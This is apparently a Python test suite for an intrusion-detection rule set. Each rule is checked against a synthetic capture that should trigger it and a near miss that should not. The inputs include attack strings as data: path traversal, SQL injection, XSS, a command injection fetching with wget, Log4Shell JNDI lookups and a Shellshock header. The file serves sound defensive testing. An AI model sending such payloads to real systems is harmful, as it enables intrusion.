"""Each starter rule fires on what it is for, and none fires on a near miss."""

import re

import sample
import traffic
from harness import ROOT, ProgramTest
from traffic import ACK, FIN, HOME, OUTSIDE, PSH, SYN, URG, Capture, http_request, http_response

# Each of these returns something that adds traffic to a capture.


def probes(flags, count=1, port=80, window=65535):
    return lambda capture: capture.add(
        *(
            traffic.tcp((OUTSIDE, capture.new_port()), (HOME, port), flags, window=window)
            for _ in range(count)
        )
    )


def pings(count, data=b"abcdefgh"):
    packets = [traffic.icmp(OUTSIDE, HOME, 8, 0, data, seq=seq) for seq in range(count)]
    return lambda capture: capture.add(*packets)


def web(target="/", headers=None, body=b"", method="", page=b"hello"):
    request = http_request(target, headers, body, method)
    return lambda capture: capture.http(request, http_response(page))


def queries(name, kind=traffic.DNS_A, count=1, client=HOME):
    query = traffic.dns_query(name, kind)
    return lambda capture: [capture.udp(query, None, client, "192.168.1.1") for _ in range(count)]


def says(port, text):
    return lambda capture: capture.tcp(port=port).open().send(text).close()


def hears(port, text):
    return lambda capture: capture.tcp(port=port).open().reply(text).close()


def hello(name):
    return says(443, traffic.tls_client_hello(name))


def key(kind):
    return f"-----BEGIN {kind}-----\n{'A' * 64}\n".encode()


LONG_NAME = f"{'a' * 60}.{'b' * 40}.example"
BANNER = b"SSH-2.0-OpenSSH_9.2\r\n"

# sid: (what it fires on, a near miss)
CASES = {
    7000001: (probes(0), probes(ACK)),
    7000002: (probes(FIN | PSH | URG), probes(FIN | PSH | URG | ACK)),
    7000003: (probes(SYN | FIN), probes(SYN)),
    7000004: (probes(FIN), probes(FIN | ACK)),
    7000005: (probes(SYN, 20, window=1024), probes(SYN, 19, window=1024)),
    7000006: (probes(SYN, 20, port=22), probes(SYN, 20, port=443)),
    7000007: (pings(50), pings(49)),
    7000008: (web("/", {"User-Agent": "sqlmap/1.7"}), web("/", {"User-Agent": "Nucleios/2"})),
    7000009: (
        queries("example.com", traffic.DNS_AXFR, client=OUTSIDE),
        queries("example.com", traffic.DNS_AXFR),
    ),
    7000010: (queries("VERSION.BIND", traffic.DNS_TXT), queries("version.bind.example")),
    7000101: (web("/a?f=..%2f..%2f..%2fboot.ini"), web("/a/b/../../c")),
    7000102: (web("/a?f=/etc/passwd"), web("/docs/etc/passwd.html")),
    7000103: (web("/a?id=1%27+UNION+ALL+SELECT+2"), web("/a?q=credit+union+select+account")),
    7000104: (web(body=b"user=%27+or+%271%27%3D%271"), web(body=b"text=%27a%27+or+b%3Dc")),
    7000105: (web("/a?q=%3CScript%3Ealert(1)"), web("/a?q=%3Cscripture%3E")),
    7000106: (web("/a?h=x;wget%20-q%20http://b/c"), web("/a?q=wget%20http://b/c")),
    7000107: (web("/", {"Referer": "${jndi:ldap://a/b}"}), web("/", {"Referer": "jndi:ldap"})),
    7000108: (web("/a?q=%24%7Bjndi:ldap://a/b%7D"), web("/a?q=%24%7Bname%7D")),
    7000109: (web("/", {"Referer": "() { :; }; id"}), web("/", {"Referer": "function() {}"})),
    7000110: (web("/app/.git/config"), web("/app/.environment")),
    7000111: (web(page=b"root:x:0:0:root:/root:/bin/sh\n"), web(page=b"<pre>root:x:0:0:root")),
    7000201: (web("/", {"Authorization": "Basic YTpi"}), web("/", {"Authorization": "Digest a"})),
    7000202: (web(body=b"user=a&password=b"), web(body=b"passenger=a&password=&b=c")),
    7000203: (says(21, b"USER alice\r\n"), says(21, b"USER anonymous\r\n")),
    7000204: (says(110, b"PASS hunter2\r\n"), says(110, b"APOP alice 1234\r\n")),
    7000205: (says(143, b"a1 LOGIN alice hunter2\r\n"), says(143, b"a1 SEARCH TEXT LOGIN a b\r\n")),
    7000206: (says(587, b"AUTH PLAIN AGEAYg==\r\n"), says(587, b"AUTH CRAM-MD5\r\n")),
    7000207: (hears(23, b"\r\nPassword: "), hears(23, b"\r\nlogin: ")),
    7000208: (says(9000, key("RSA PRIVATE KEY")), says(9000, key("ENCRYPTED PRIVATE KEY"))),
    7000301: (queries(LONG_NAME, count=10), queries(LONG_NAME, count=9)),
    7000302: (queries("a.example", traffic.DNS_NULL), queries("a.example", traffic.DNS_TXT)),
    7000303: (pings(1, bytes(28) + BANNER), pings(1, b"SSH-2.0-\0")),
    7000304: (says(443, BANNER), says(22, BANNER)),
    7000305: (web("a.example:22", method="CONNECT"), web("a.example:443", method="CONNECT")),
    7000306: (hello("a1.ngrok.io"), hello("a1.ngrok.io.example")),
}


class StarterRules(ProgramTest):
    def sids_on(self, scenes):
        """The scenes are far enough apart that no threshold joins them."""
        capture = Capture()
        for scene in scenes:
            scene(capture.wait(1000))
        return self.inspect(capture, None, "--strict").sids

    def test_every_rule_has_a_case_and_loads(self):
        text = "".join(path.read_text() for path in (ROOT / "rules").glob("*.rules"))
        self.assertEqual(sorted(map(int, re.findall(r"sid:(\d+);", text))), list(CASES))
        self.assertEqual(self.inspect(Capture(), None).summary["rules"]["loaded"], len(CASES))

    def test_each_fires_once_and_alone(self):
        self.assertEqual(self.sids_on(hit for hit, _ in CASES.values()), list(CASES))

    def test_none_fires_on_a_near_miss(self):
        self.assertEqual(self.sids_on(miss for _, miss in CASES.values()), [])

    def test_the_sample_capture(self):
        self.assertEqual(
            self.inspect(sample.sample(), None).sids,
            [7000005, 7000101, 7000102, 7000103, 7000107, 7000111, 7000203, 7000301],
        )
